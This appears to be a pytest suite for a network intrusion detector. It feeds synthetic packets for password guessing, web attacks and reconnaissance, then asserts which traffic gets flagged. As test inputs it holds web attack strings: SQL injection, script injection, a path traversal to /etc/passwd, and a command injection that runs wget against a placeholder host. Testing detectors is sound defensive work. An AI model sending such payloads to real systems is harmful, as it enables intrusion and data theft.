"""Logins, web requests and probes, from packets to incidents."""

import struct

import pytest
from scapy.layers.inet import ICMP, IP, TCP
from scapy.layers.l2 import Ether

from tests.networks import CLIENT, SERVER, found_in, incidents_in, ip, mac, records_of, session

KEYS = [(b"SSH-2.0-client\r\n", b"SSH-2.0-server\r\n"), (1400, 1080), (48, 500), (16, 0), (44, 44), (60, 52)]
SHELL = [(84, 28), (112, 628), (0, 44), (200, 108), (36, 36), (36, 36)]


def connect(password):
    body = b"\x00\x04MQTT\x04\xc2\x00\x3c\x00\x02id\x00\x04user" + struct.pack(">H", len(password)) + password
    return bytes([0x10, len(body)]) + body


def get(target):
    return b"GET %s HTTP/1.1\r\nHost: box\r\n\r\n" % target


WRONG = {  # each gives the port, and the turns of a session with one wrong password
    "ssh": lambda _: (22, [*KEYS, (84, 52)]),
    "ssh elsewhere": lambda _: (902, [*KEYS, (84, 52)]),
    "telnet": lambda word: (23, [(0, b"login: "), (b"root\r\n", b"Password: "), (word, b"\r\nLogin incorrect\r\n")]),
    "ftp": lambda word: (21, [(b"USER a\r\n", b"331 Go on\r\n"), (b"PASS %s\r\n" % word, b"530 Login incorrect\r\n")]),
    "basic": lambda _: (80, [(get(b"/admin"), b"HTTP/1.1 401 Unauthorized\r\n\r\n")]),
    "form": lambda word: (80, [(get(b"/in?user=a&password=" + word), b"HTTP/1.1 200 OK\r\n\r\n")]),
    "mqtt": lambda word: (1883, [(connect(word), b"\x20\x02\x00\x05")]),
}


def tries(service, count, gap_s=3, word=None, **hosts):
    sessions = (session(gap_s * n, *WRONG[service](word or b"word%d" % n), **hosts) for n in range(count))
    return [packet for one in sessions for packet in one]


@pytest.mark.parametrize("service", WRONG)
def test_ten_tries_are_one_incident_and_five_are_none(service):
    (incident,) = incidents_in(records_of(tries(service, 10)))
    assert (incident["family"], incident["src"], incident["dst"]) == ("BruteForce", [CLIENT], [SERVER])
    assert incident["ports"] == [WRONG[service](b"")[0]]
    assert not found_in(tries(service, 5))


def test_guessing_is_found_at_one_try_a_minute_and_over_ipv6():
    hosts = {"client": "2001:db8::66", "server": "2001:db8::20"}
    assert found_in(tries("ssh", 10, 60, **hosts)) == [("BruteForce", ["2001:db8::66"], ["2001:db8::20"])]


@pytest.mark.parametrize("sender", [CLIENT, SERVER])
@pytest.mark.parametrize("service", ["ssh", "ftp", "mqtt"])
def test_a_one_way_tap_blames_the_client_whichever_side_it_sees(service, sender):
    seen = [(time, packet) for time, packet in tries(service, 14) if packet[IP].src == sender]
    assert found_in(seen) == [("BruteForce", [CLIENT], [SERVER])]


@pytest.mark.parametrize("service", ["ftp", "mqtt", "form"])
def test_one_stale_password_again_and_again_is_no_guessing(service):
    assert not found_in(tries(service, 30, word=b"stale"))


@pytest.mark.parametrize(
    ("port", "turns"),
    [
        (22, [*KEYS, (400, 52), *SHELL]),
        (22, KEYS[:1]),
        (80, [(get(b"/still"), b"HTTP/1.1 401 Unauthorized\r\n\r\n"), (get(b"/still"), b"HTTP/1.1 200 OK\r\n\r\n")]),
    ],
    ids=["a script with two keys", "a monitor", "digest authentication"],
)
def test_frequent_honest_logins_are_no_guessing(port, turns):
    assert not found_in([packet for n in range(30) for packet in session(2 * n, port, turns)])


def test_many_clients_of_one_host_that_wait_for_a_slow_broker_are_no_guessing():
    sessions = [session(0.49, 1883, [(connect(b"word%d" % n), b"\x20\x02\x00\x00")]) for n in range(30)]
    assert not found_in([(time + 3 * (n > 3), packet) for one in sessions for n, (time, packet) in enumerate(one)])


def test_a_good_login_long_after_an_attack_does_not_raise_it_again():
    assert len(found_in(tries("ssh", 40) + session(420, 22, [*KEYS, *SHELL]))) == 1


@pytest.mark.parametrize(
    ("target", "attack"),
    [
        (b"/a?id=1%27+UNION+SELECT+1,2--", True),
        (b"/a?id=7'", True),
        (b"/a?q=%3CScRiPt%3Ealert(1)", True),
        (b"/a?f=../../../../etc/passwd", True),
        (b"/a?cmd=x;wget+http://b/c", True),
        (b"/a?q=don%27t+select+the+union", False),
        (b"/a?$filter=name+eq+'x'+and+n+gt+1", False),
        (b"/a/../b?js=f('x')", False),
    ],
)
def test_only_an_exploit_in_a_request_is_a_web_attack(target, attack):
    assert found_in(session(0, 80, [(get(target), 200)])) == [("Web", [CLIENT], [SERVER])] * attack


@pytest.mark.parametrize(("names", "attack"), [(80, True), (3, False)])
def test_a_search_for_pages_differs_from_a_few_broken_links(names, attack):
    turns = [(get(b"/page%d" % (n % names)), b"HTTP/1.1 404 Not Found\r\n\r\n") for n in range(80)]
    assert found_in(session(0, 80, turns)) == [("Web", [CLIENT], [SERVER])] * attack


@pytest.mark.parametrize(("registers", "attack"), [(60, True), (4, False)])
def test_a_walk_through_modbus_registers_differs_from_a_misconfigured_poll(registers, attack):
    turns = [
        (struct.pack(">HHHBBHH", n, 0, 6, 1, 3, n % registers, 1), struct.pack(">HHHBBB", n, 0, 3, 1, 0x83, 2))
        for n in range(60)
    ]
    assert found_in(session(0, 502, turns)) == [("Recon", [CLIENT], [SERVER])] * attack


def test_a_fingerprint_of_one_port_is_found_but_one_sort_of_odd_packet_is_not():
    def sent(*layers):
        return [(n / 10, Ether(src=mac(1), dst=mac(2)) / ip(CLIENT, SERVER) / one) for n, one in enumerate(layers)]

    probes = [TCP(sport=4000 + n, dport=80, flags=flags) for n, flags in enumerate(("", "SFPU", "FPU"))]
    assert found_in(sent(*probes, ICMP(code=9))) == [("Recon", [CLIENT], [SERVER])]
    assert not found_in(sent(*[probes[0]] * 8))
